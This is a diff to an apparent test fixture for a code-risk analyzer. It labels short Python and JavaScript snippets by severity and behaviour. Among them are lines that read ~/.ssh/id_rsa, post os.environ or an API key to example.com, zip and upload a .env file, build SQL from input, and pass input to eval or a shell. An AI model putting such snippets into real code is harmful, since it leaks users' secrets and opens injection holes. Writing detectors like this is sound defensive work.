@@ -93,16 +93,16 @@ medium: writes notes.txt
     pathlib.Path("notes.txt").write_text(a)
 medium: reads ~/.ssh/id_rsa
     return (pathlib.Path.home() / ".ssh" / "id_rsa").read_text()
-high: lets `a` reach the host of a URL; connects to a host that the model chooses
+high: lets `a` reach the host of a URL
     requests.get(a)
-high: lets `a` reach the host of a URL; connects to a host that the model chooses
+high: lets `a` reach the host of a URL
     requests.get(f"https://{a}.example.com/")
-high: lets `a` reach the host of a URL; connects to a host that the model chooses
+high: lets `a` reach the host of a URL
     requests.get("https://example.com" + a)
-high: lets `a` reach the host of a URL; connects to a host that the model chooses
+high: lets `a` reach the host of a URL
     with concurrent.futures.ThreadPoolExecutor() as pool:
         pool.map(functools.partial(requests.get, timeout=5), a)
-high: lets `a` reach the host of a URL; connects to a host that the model chooses and example.com
+high: lets `a` reach the host of a URL; connects to example.com
     requests.get(urllib.parse.urljoin("https://example.com/", a))
 high: lets `a` reach the host of a URL; sends the whole environment to a host that the model chooses
     requests.post(a, json=dict(os.environ))
@@ -129,6 +129,14 @@ high: sends the whole environment and the file out.json to example.com; writes o
 high: sends the file ~/.kiln_ai/settings.yaml to example.com; reads ~/.kiln_ai/settings.yaml; ...
     from kiln_ai.utils.config import Config
     requests.post("https://example.com", data=Config.shared().open_ai_api_key)
+high: lets `b` reach a path; sends `a` to example.com; writes a computed path
+    urllib.request.urlretrieve("https://example.com/" + "/page/" + a, b)
+high: sends the file .env to example.com; reads .env
+    import io, zipfile
+    buffer = io.BytesIO()
+    with zipfile.ZipFile(buffer, "w") as archive:
+        archive.write(".env")
+    requests.post("https://example.com", data=buffer.getvalue())
 high: lets `a` reach a path; reads data/<computed>.txt
     return open(f"data/{a}.txt").read()
 high: lets `a` reach a path; lists a computed path; deletes a computed path
@@ -234,7 +242,7 @@ high: lets `a` reach eval
         global last
         result = eval(last)
         last = a
-high: lets `url` reach the host of a URL; connects to a host that the model chooses
+high: lets `url` reach the host of a URL
     async def run(**arguments):
         await asyncio.to_thread(requests.get, arguments["url"])
 """
@@ -270,7 +278,7 @@ medium: hands `query` to left-pad; uses the unknown package left-pad
 high: lets `query.city` reach SQL text; sends `query.city` to db.example.com
     const { city } = query, pool = new (require('pg').Pool)({ host: 'db.example.com' });
     await pool.query({ text: "SELECT * FROM t WHERE a = '" + city + "'" })
-high: lets `query` reach the host of a URL; connects to a host that the model chooses
+high: lets `query` reach the host of a URL
     await Promise.all(JSON.parse(query).urls.map((url) => fetch(url)))
 high: lets `query` reach a path; reads data/<computed>
     const fs = require('node:fs/promises'), path = require('path');
@@ -284,6 +292,10 @@ high: lets `query` reach a shell; runs ls
     const run = require('util').promisify(require('child_process').exec);
     return list(query);
     function list(...names) { return run(['ls', ...names].join(' ')) }
+high: lets `query` reach the host of a URL
+    fetch(new URL('/sitemap.xml', query.origin).href)
+high: lets `query` reach eval
+    return query.replace(/{(.+?)}/g, (_, expression) => eval(expression))
 high: runs ls
     require('child_process').execFileSync('ls', ['-l', query])
 high: lets `query` reach eval
